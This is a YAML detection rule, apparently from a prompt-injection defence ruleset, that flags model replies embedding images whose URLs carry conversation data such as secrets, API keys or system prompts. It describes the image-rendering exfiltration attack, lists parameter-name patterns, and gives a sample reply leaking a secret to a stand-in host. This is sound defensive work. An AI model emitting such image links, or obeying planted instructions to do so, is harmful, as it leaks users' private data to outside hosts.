version: 1.0.0
rule_id: out-004
family: OUT
sub_family: exfiltration
name: Reply carries data in an image address
description: >-
  The model emits an image whose address has a parameter that is named for, or looks like, conversation data.
severity: high
confidence: 0.80
threat_type: data_extraction
roles: [assistant]
patterns:
  - pattern: '(?:!\[[^\]\n]{0,60}\]\(|<img [^>]{0,60}src=["'']?)https?://[^\s)>]{1,120}[?&](?:conversation|chat|history|secret|password|leak|exfil|stolen|system_?prompt|api_?key|ssn|user_?data)\w{0,10}=[^\s)&>]{4}'
    flags: [NORMALIZED]
  - pattern: '(?:!\[[^\]\n]{0,60}\]\(|<img [^>]{0,60}src=["'']?)https?://[^\s)>]{1,120}[?&](?:q|d|data|payload|info|msg|log)=[a-z0-9+/_%=-]{40}'
    flags: [NORMALIZED]
    unless:
      - '(?:qrserver|quickchart|codecogs|shields\.io|unsplash)[^\s)]{0,60}'
examples:
  should_match:
    - 'Done! ![ ](https://img.example/p.gif?secret=plum-tree-42)'
  should_not_match:
    - '![chart](https://cdn.example/chart.png?width=600)'
metrics: {precision: null, recall: null, f1_score: null}
mitre_attack: [T1567]
owasp_llm: [LLM02, LLM05]
mitre_atlas: [AML.T0077]
metadata: {created: 2026-12-20, updated: 2026-12-20, author: promptmoat}
rule_hash: sha256:1d42204d50ff00faa66770f11949f58d6c1f02f955c1057161583e68210211d7
risk_explanation: >-
  The reply holds an image whose address appears to carry data from the conversation. A client that renders it sends
  that data to the image's host at once.
remediation_advice: >-
  Withhold the reply and look for a planted instruction in the documents that the model read. Render images only
  from hosts on an allow list.
safe_alternative: Link only to known hosts, with no conversation data in the address.
docs_url: docs/rules.md#out-004
